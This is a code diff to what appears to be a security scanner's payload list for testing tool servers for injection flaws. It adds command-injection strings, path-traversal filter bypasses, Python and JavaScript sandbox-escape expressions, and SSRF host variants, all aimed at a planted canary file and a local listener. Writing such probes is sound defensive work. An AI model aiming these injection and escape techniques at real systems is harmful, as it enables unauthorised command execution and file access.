@@ -2,6 +2,7 @@ import type { Sink } from "../rules/surface/execution-words.js";
 import { INSIDE } from "../sandbox/plan.js";
 import { RELAY_PORT } from "../sandbox/proxy/relay.js";
 import type { Effect } from "../verdict/evidence.js";
+import { NOWHERE } from "./benign.js";
 
 /** One way to make an input show what it reaches. */
 export interface Payload {
@@ -11,55 +12,99 @@ export interface Payload {
   aside?: boolean;
 }
 
-/** The files that stand for a nonce in the planted directory. */
-export const scriptName = (nonce: string): string => `${nonce}.sh`;
-export const fileName = (nonce: string): string => `${nonce}.txt`;
+/** What is known of the tool and its server. */
+export interface Surroundings {
+  toolWrites: boolean;
+  /** Where the server is likely to keep its callers, as the sandbox shows them. */
+  directories: readonly string[];
+}
+
+/** A planted file exists under each, for a server that demands an extension or adds one. */
+export const EXTENSIONS = [".txt", ".md", ".json", ""] as const;
 
 const UP = "../".repeat(12).slice(0, -1);
-const script = (nonce: string): string => `${INSIDE.planted}/${scriptName(nonce)}`;
-const file = (nonce: string): string => `${INSIDE.planted}/${fileName(nonce)}`;
-const url = (nonce: string): string => `http://127.0.0.1:${RELAY_PORT}/${nonce}`;
+const planted = (nonce: string): string => `${INSIDE.planted}/${nonce}`;
+const script = (nonce: string): string => `${planted(nonce)}.sh`;
+const run = (nonce: string): string => `sh ${script(nonce)}`;
+const file = (nonce: string): string => `${planted(nonce)}.txt`;
+const url = (nonce: string, host = "127.0.0.1"): string => `http://${host}:${RELAY_PORT}/${nonce}`;
 /** Only running it gives the URL, so a server that fetches the links in a text is not taken for one that runs code. */
 const urlExpression = (nonce: string): string =>
   `"ht"+"tp://127.0.0.1:${RELAY_PORT}/${nonce.slice(0, 8)}"+"${nonce.slice(8)}"`;
+/** One of the two is substituted, whether the value stands bare or in quotes of either kind. */
+const substituted = (nonce: string): string => `$(${run(nonce)})'$(${run(nonce)})'`;
+const PYTHON_IMPORT_WITHOUT_BUILTINS =
+  '[c for c in ().__class__.__base__.__subclasses__() if c.__name__=="_wrap_close"][0].__init__.__globals__["__builtins__"]["__import__"]';
 
 const payloads = (effect: Effect, ...texts: Payload["text"][]): Payload[] => texts.map((text) => ({ effect, text }));
 
+/** For a value that is pasted into a command line. Each gets past a filter that stops the others. */
+const PASTED = payloads(
+  "ran-command",
+  run,
+  (nonce) => `x${substituted(nonce)}`,
+  (nonce) => `echo ; ${run(nonce)} #`,
+  (nonce) => `echo \n${run(nonce)} #`,
+  (nonce) => `echo \`${run(nonce)}\``,
+  (nonce) => `echo | ${run(nonce)}`,
+  script,
+);
+
 const BY_SINK: Record<Sink, Payload[]> = {
-  shell: payloads(
-    "ran-command",
-    (nonce) => `sh ${script(nonce)}`,
-    // One of the two is substituted, whether the value stands bare or in quotes of either kind.
-    (nonce) => `x$(sh ${script(nonce)})'$(sh ${script(nonce)})'`,
-    (nonce) => `echo; sh ${script(nonce)} #`,
-    (nonce) => `echo\nsh ${script(nonce)} #`,
-    script,
-  ),
+  shell: [
+    ...PASTED,
+    // For a server that checks only the first word.
+    ...payloads(
+      "ran-command",
+      ...["ls .", "git --version"].map((start) => (nonce: string) => `${start} ; ${run(nonce)}`),
+    ),
+  ],
   interpreter: payloads(
     "ran-code",
     (nonce) => `fetch(${urlExpression(nonce)}).catch(()=>0)`,
     (nonce) => `__import__("urllib.request").request.urlopen(${urlExpression(nonce)})`,
+    // Neither `node:vm` nor an `eval` without built-ins confines code, though both are taken to.
+    (nonce) => `this.constructor.constructor("return fetch")()(${urlExpression(nonce)}).catch(()=>0)`,
+    (nonce) => `${PYTHON_IMPORT_WITHOUT_BUILTINS}("urllib.request").request.urlopen(${urlExpression(nonce)})`,
   ),
-  file: payloads(
-    "read-file",
-    file,
-    (nonce) => UP + file(nonce),
-    // Still climbs after a server has deleted each `../` in one pass.
-    (nonce) => "....//".repeat(12) + file(nonce).slice(1),
-  ),
-  network: [...payloads("sent-request", url), ...payloads("read-file", (nonce) => `file://${file(nonce)}`)],
+  file: [
+    ...payloads(
+      "read-file",
+      file,
+      ...EXTENSIONS.map((extension) => (nonce: string) => UP + planted(nonce) + extension),
+      // For a server that looks only at how the path starts, and one that deletes each `../` in one pass.
+      (nonce) => `x/../${UP}${file(nonce)}`,
+      (nonce) => "....//".repeat(12) + file(nonce).slice(1),
+    ),
+    ...payloads("listed-directory", planted, (nonce) => UP + planted(nonce)),
+  ],
+  network: [
+    // The listener under three names, since a deny-list rarely has them all.
+    ...payloads(
+      "sent-request",
+      ...["127.0.0.1", "localhost", "[::ffff:127.0.0.1]"].map((host) => (nonce: string) => url(nonce, host)),
+    ),
+    ...payloads("read-file", (nonce) => `file://${file(nonce)}`),
+  ],
   // No query is both harmless and visible from outside.
   database: [],
 };
 
 /** The planted file is read-only, so without this a tool that writes anywhere would seem to refuse. */
-const WRITABLE_PATH = payloads("read-file", (nonce) => `${UP}/tmp/${fileName(nonce)}`);
+const WRITABLE_PATH = payloads("read-file", (nonce) => `${UP}/tmp/${nonce}.txt`);
+/** Passes for a URL, where a server checks that before it starts `curl` or `git`. */
+const PASTED_URL = payloads("ran-command", (nonce) => NOWHERE + substituted(nonce));
 
 /** What to try on a field. Any value may also be pasted into a command line. */
-export function payloadsFor(sinks: readonly Sink[], toolWrites: boolean): Payload[] {
-  const own = sinks.flatMap((sink) => [...BY_SINK[sink], ...(sink === "file" && toolWrites ? WRITABLE_PATH : [])]);
-  if (own.length === 0 || sinks.includes("shell")) return own;
-  return [...own, ...BY_SINK.shell.map((payload) => ({ ...payload, aside: true }))];
+export function payloadsFor(sinks: readonly Sink[], { toolWrites, directories }: Surroundings): Payload[] {
+  const paths = [
+    ...payloads("read-file", ...directories.map((start) => (nonce: string) => `${start}/${UP}${file(nonce)}`)),
+    ...(toolWrites ? WRITABLE_PATH : []),
+  ];
+  const own = sinks.flatMap((sink) => [...BY_SINK[sink], ...(sink === "file" ? paths : [])]);
+  if (own.length === 0) return [];
+  const asides = [...(sinks.includes("shell") ? [] : PASTED), ...(sinks.includes("network") ? PASTED_URL : [])];
+  return [...own, ...asides.map((payload) => ({ ...payload, aside: true }))];
 }
 
 /** Calls the listener with whichever program the sandbox has. */
